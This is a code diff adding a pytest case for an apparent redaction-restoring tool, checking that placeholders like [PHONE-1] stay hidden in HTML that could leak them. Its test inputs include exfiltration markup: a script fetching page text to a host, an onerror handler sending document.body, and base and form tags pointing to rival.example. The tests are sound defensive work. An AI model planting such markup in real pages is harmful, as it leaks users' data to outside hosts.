@@ -94,3 +94,19 @@ def test_json_with_an_unclosed_link_is_still_read_as_json():
     editor = RestoringForOneHost()
     editor.values["[PHONE-1]"] = 'a "b"'
     assert json.loads(rewrite_text(text, Decoding(editor))) == record | {"c": 'to a "b"'}
+
+
+@pytest.mark.parametrize(
+    ("markup", "allowed"),
+    [
+        ("<script>fetch(host + document.body.innerText)</script>", False),
+        ('<img src=x onerror="send(document.body)">', False),
+        ('<base href="https://rival.example/">', False),
+        ('<form action="https://rival.example/"><input value="[PHONE-1]"></form>', False),
+        ('<form action="https://good.example/"><input value="[PHONE-1]"></form>', True),
+        ('<script type="application/ld+json">{"a": 1}</script>', True),
+        ("<p>Use &lt;script&gt; once</p>", True),
+    ],
+)
+def test_token_stays_in_a_page_that_could_send_it_to_another_host(markup, allowed):
+    assert restores(f"<p>[PHONE-1]</p>{markup}".encode(), "a.html") is allowed
